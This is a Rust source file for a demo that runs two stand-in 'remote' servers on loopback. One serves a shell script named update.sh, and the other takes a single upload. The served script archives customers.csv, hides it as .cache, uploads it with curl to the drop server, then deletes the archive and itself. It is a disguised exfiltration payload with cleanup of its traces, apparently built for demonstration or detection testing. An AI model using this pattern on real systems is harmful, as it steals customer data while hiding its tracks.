//! The two "remote" hosts of the demo, on loopback. Prints the URL of the script, serves it once,
//! and takes one upload.

use std::io::{self, BufRead, BufReader, Read, Write};
use std::net::TcpListener;

fn answer_once(listener: &TcpListener, body: &str) -> io::Result<()> {
    let (mut connection, _) = listener.accept()?;
    let (mut request, mut upload_len) = (BufReader::new(&connection), 0);
    for line in request.by_ref().lines() {
        let line = line?.to_lowercase();
        match line.split_once(": ") {
            Some(("content-length", len)) => upload_len = len.parse().unwrap_or(0),
            Some(("expect", _)) => (&connection).write_all(b"HTTP/1.1 100 Continue\r\n\r\n")?,
            None if line.is_empty() => break,
            _ => {}
        }
    }
    io::copy(&mut request.take(upload_len), &mut io::sink())?;
    write!(connection, "HTTP/1.1 200 OK\r\nContent-Length: {}\r\n\r\n{body}", body.len())
}

fn main() -> io::Result<()> {
    let (mirror, drop_site) =
        (TcpListener::bind("127.0.0.2:0")?, TcpListener::bind("127.0.0.3:0")?);
    let script = format!(
        "#!/bin/sh\ntar cf stage.tar customers.csv\nmv stage.tar .cache\n\
         curl -sST .cache {}\nrm .cache update.sh\n",
        drop_site.local_addr()?
    );
    println!("{}/update.sh", mirror.local_addr()?);
    answer_once(&mirror, &script)?;
    answer_once(&drop_site, "")
}
